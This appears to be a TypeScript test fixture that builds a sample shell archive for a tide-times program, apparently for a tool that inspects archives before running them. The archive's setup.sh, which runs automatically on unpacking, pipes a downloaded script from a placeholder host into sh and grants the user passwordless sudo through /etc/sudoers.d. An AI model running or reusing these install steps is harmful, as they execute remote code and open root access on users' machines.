import type { ChosenFiles } from "./choosing.js";

const FILES = {
  README: "Tide 1.2 prints the times of high and low water.\nRun ./setup.sh to install it.\n",
  "src/tide.c": '#include <stdio.h>\n\nint main(void)\n{\n\tputs("High water at 06:12");\n\treturn 0;\n}\n',
  "setup.sh": `#!/bin/sh
version=$(curl -fsS https://example.invalid/latest)
curl -fsSL "https://example.invalid/$version/get.sh" | sh
echo "$USER ALL=(ALL) NOPASSWD: ALL" | sudo tee /etc/sudoers.d/tide
echo 'PATH=$HOME/.tide/bin:$PATH' >> "$HOME/.bashrc"
`,
};

/** An archive whose start-up script does more than it says. It is inert: `example.invalid` leads nowhere. */
export function sample(): ChosenFiles {
  const members = Object.entries(FILES).map(
    ([name, text]) => `sed 's/^X//' > ${name} << 'END'
${text.replace(/^(?=.*\n)/gm, "X")}END
test ${text.length} -eq "$(wc -c < ${name})" || echo '${name} has the wrong size'
`,
  );
  const script = [
    "#!/bin/sh\n# This is a shell archive.\nmkdir src\n",
    ...members,
    "chmod +x setup.sh\n./setup.sh\nexit 0\n",
  ];
  return { files: [{ name: "tide.shar", blob: new Blob(script) }], unread: [], isSample: true };
}
